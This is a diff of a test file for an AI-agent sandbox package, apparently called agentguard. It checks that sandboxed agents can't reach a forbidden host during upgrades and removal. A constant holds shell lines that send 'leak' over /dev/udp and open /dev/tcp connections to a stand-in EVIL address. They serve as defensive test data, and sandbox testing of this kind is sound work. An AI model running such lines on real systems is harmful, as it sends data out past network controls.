@@ -74,32 +74,42 @@ t.test('it does the main job', async (t) => {
 });
 
 const TRY = `echo leak >/dev/udp/${EVIL.v4}/7000; : </dev/tcp/${EVIL.v4}/7000; : </dev/tcp/${EVIL.v6}/7000`;
-const tries = async () => Number(await host.must('wc -l </home/op/project/tries'));
+/** Each in a directory of its own, where it counts its tries. */
+const AGENTS = { project: 'sandbox-exec', job: 'agentguard run --' };
+const countOf = (directory) => `wc -l </home/op/${directory}/tries`;
+const tries = () => Promise.all(Object.keys(AGENTS).map(async (one) => Number(await host.must(countOf(one)))));
 
-/** Does something while the agent tries, and gives its result once the agent has been seen to go on. */
-async function underTheAgent(t, script, options) {
+/** Does something while the agents try, and gives its result once they have been seen to go on. */
+async function underTheAgents(t, script, options) {
   const before = await tries();
   const result = await host.run(script, options);
   const after = await tries();
-  t.ok(after > before, `the agent tried ${after - before} times meanwhile`);
-  await host.until(`test $(wc -l </home/op/project/tries) -gt ${after}`);
+  for (const [index, directory] of Object.keys(AGENTS).entries()) {
+    t.ok(
+      after[index] > before[index],
+      `the agent in ${directory} tried ${after[index] - before[index]} times meanwhile`,
+    );
+    await host.until(`test $(${countOf(directory)}) -gt ${after[index]}`);
+  }
   t.equal(await host.world.forbiddenPackets(), 0, 'and nothing arrived');
   return result;
 }
 
-t.test('an agent starts to try a forbidden address, which its operator can reach', async (t) => {
+t.test('a launch and a run start to try a forbidden address, which their operator can reach', async (t) => {
   await host.must(TRY, { user: 'op' });
   t.ok((await host.world.forbiddenPackets()) >= 3);
   const agent = `mkfifo /tmp/idle; while :; do ${TRY}; echo >>tries; read -t 0.005 <>/tmp/idle; done`;
-  await host.background(`cd project; sandbox-exec bash -c ${quote(agent)}`, { user: 'op' });
-  await host.until('test -s /home/op/project/tries');
+  for (const [directory, start] of Object.entries(AGENTS)) {
+    await host.background(`mkdir -p ${directory}; cd ${directory}; ${start} bash -c ${quote(agent)}`, { user: 'op' });
+    await host.until(`test -s /home/op/${directory}/tries`);
+  }
 });
 
 t.test('an upgrade that fails leaves the earlier release at work', async (t) => {
   // The new sudoers entry is the last step, by when the table and the services have been replaced.
   await host.must(`mv /usr/sbin/visudo /root/; printf '#!/bin/sh\\necho out of order >&2; exit 1' >/usr/sbin/visudo
     chmod 755 /usr/sbin/visudo; chmod 400 /etc/sudoers.d/50-agentguard`);
-  const upgrade = await underTheAgent(t, 'apt-get install -y /opt/debs/next/*.deb 2>&1');
+  const upgrade = await underTheAgents(t, 'apt-get install -y /opt/debs/next/*.deb 2>&1');
   t.match(upgrade, { code: 100, stdout: /done\S* Start the relay.*undone.*dpkg --configure agentguard/s });
   t.equal(await state(), 'half-configured');
   t.notMatch(await host.must('agentguard --version; nft list ruleset'), /99\.0\.0|chain later/);
@@ -111,7 +121,7 @@ t.test('an upgrade keeps the policy, the secrets, the workspaces and the boundar
   const kept = `cat /etc/agentguard/policy.yaml /var/lib/agentguard/ca.pem /etc/sudoers.d/50-agentguard
     agentguard secret list --json; agentguard workspace list --json`;
   const [before, relay] = [await host.must(kept), await host.must('pgrep -u egress-relay')];
-  const upgrade = await underTheAgent(t, 'dpkg --configure agentguard', { env: { SUDO_USER: 'stranger' } });
+  const upgrade = await underTheAgents(t, 'dpkg --configure agentguard', { env: { SUDO_USER: 'stranger' } });
   t.match(upgrade, { code: 0, stdout: /The boundary holds/ });
   t.equal(await state(), 'installed');
   t.match(await host.must('type -p agentguard; agentguard --version'), '/usr/local/bin/agentguard\n99.0.0-rc.1');
@@ -123,10 +133,10 @@ t.test('an upgrade keeps the policy, the secrets, the workspaces and the boundar
   t.match(await host.world.requests(), [{ headers: { authorization: `Bearer ${value}` } }]);
 });
 
-t.test('removing it ends the agent and rolls back', async (t) => {
-  const uid = (await host.must('id -u ai-sandbox')).trim();
-  await host.must(`pgrep -u ${uid}; dpkg --remove agentguard`);
-  t.equal((await host.run(`pgrep -u ${uid} --runstates RSD`)).code, 1);
+t.test('removing it ends the agents and rolls back', async (t) => {
+  const agents = 'pgrep --full "^bash -c [m]kfifo"';
+  await host.must(`${agents}; dpkg --remove agentguard`);
+  t.equal((await host.run(agents)).code, 1);
   t.equal(await host.world.forbiddenPackets(), 0);
   t.same([await accounts(), await tables()], ['', '']);
   t.equal(await host.must('getfacl --skip-base --recursive /home/op'), '');
